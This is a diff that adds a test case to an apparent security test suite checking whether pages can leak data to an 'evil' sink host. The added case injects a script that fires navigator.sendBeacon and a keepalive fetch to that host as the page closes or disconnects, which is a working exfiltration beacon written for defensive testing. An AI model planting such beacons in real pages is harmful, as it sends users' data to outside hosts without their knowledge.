@@ -115,6 +115,16 @@ attempts(
       });
     }
 
+    attempt("a beacon as the page closes", async ({ evil, open, call }) => {
+      const { url, reached } = sink(evil);
+      const html = `<script>onpagehide = () => { navigator.sendBeacon("${url}", "a"); fetch("${url}", { mode: "no-cors", keepalive: true }) }</script>`;
+      await open(html);
+      await call("disconnect");
+      await open(html);
+      await call("tabs", { action: "close" });
+      return reached;
+    });
+
     attempt("a WebSocket", async ({ evil, open }) => {
       const { url } = sink(evil);
       const page = await open("");
